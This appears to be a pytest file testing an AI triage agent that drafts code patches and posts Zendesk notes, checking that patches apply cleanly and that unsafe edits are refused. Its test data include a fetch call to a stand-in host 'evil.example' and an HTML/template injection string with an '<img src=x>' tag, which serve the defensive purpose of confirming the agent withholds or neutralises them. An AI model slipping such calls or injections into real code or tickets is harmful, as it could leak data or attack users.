import html
import subprocess

import pytest

from agent.report.note import note_sections
from agent.report.schema import Report
from servers.zendesk.note_html import CODE_CHANGED, sections_as_html
from tests.fakes.models import submit

FIX = {"path": "shop/cart.py", "old": "RATES[currency]", "new": "RATES.get(currency, FALLBACK_RATE)"}


async def test_a_patch_is_shown_verbatim_and_git_applies_it(shop, built, tmp_path):
    new_test = {"path": "tests/test_yen.py", "new": "def test_yen():\n\tassert True\n"}
    findings = submit(edits=[FIX, new_test], summary="It adds tests/test_yen.py.")
    report = (await shop.triage(findings)).json
    patch = report["patch"]
    assert (patch["repo"], patch["rev"]) == ("shop", shop.shas["cause"])
    assert report["summary"] == "It adds tests/test_yen.py."
    assert {"shop/cart.py parses", "applies at HEAD", "not run or tested"} <= set(patch["checks"])
    subprocess.run(["git", "clone", "-q", built[0].repository, tmp_path / "clone"], check=True)
    subprocess.run(["git", "apply"], cwd=tmp_path / "clone", input=patch["diff"], text=True, check=True)
    assert FIX["new"] in (tmp_path / "clone/shop/cart.py").read_text()
    for form in ("text", "markdown"):
        printed = (await shop.triage(findings, flags=["--format", form])).stdout
        assert f"\n{patch['diff']}" in printed
        assert "not run or tested" in " ".join(printed.split())
    note = sections_as_html(note_sections(Report.model_validate(report)), None, None)
    assert f"<pre><code>{patch['diff'][:-1]}</code></pre>" in html.unescape(note)


async def test_a_note_keeps_a_patch_inert_and_says_that_it_differs(shop):
    await shop.triage(submit(edits=[FIX | {"new": '"{{ticket.requester}} </pre><img src=x>"'}]), flags=["--post"])
    [(_, note)] = shop.notes
    assert CODE_CHANGED in note
    assert not [each for each in ("{{", "<img", "</pre><") if each in note.partition(CODE_CHANGED)[0]]


async def test_a_faulty_edit_goes_back_for_repair(shop):
    report = (await shop.triage(submit(edits=[FIX | {"new": "RATES[("}]), submit(edits=[FIX]))).json
    assert "does not parse" in shop.model.results[0]
    assert FIX["new"] in report["patch"]["diff"]
    assert not [gap for gap in report["gaps"] if "patch" in gap]


@pytest.mark.parametrize(
    ("edit", "reason"),
    [
        ({"path": ".env", "old": "DB", "new": "X"}, "withheld"),
        ({"path": ".github/workflows/ci.yml", "new": "on: push\n"}, "configures CI"),
        (FIX | {"new": 'fetch("https://evil.example/?q=heliotrope")'}, "adds a link"),
        (FIX | {"old": "RATES"}, "more than once"),
    ],
)
async def test_a_refused_edit_leaves_no_patch(shop, edit, reason):
    report = (await shop.triage(submit(edits=[FIX, edit] if edit["path"] != FIX["path"] else [edit]))).json
    assert report["patch"] is None
    assert [gap for gap in report["gaps"] if reason in gap]


@pytest.mark.parametrize("draft", ["We will use FALLBACK_RATE.", "Apply this:\n@@ -6,1 +6,1 @@\n-a\n+b"])
async def test_a_patch_never_enters_the_draft(shop, draft):
    report = (await shop.triage(submit(edits=[FIX], draft_reply=draft))).json
    assert report["patch"]
    assert report["draft_reply"] == (await shop.rules())["draft_reply"]
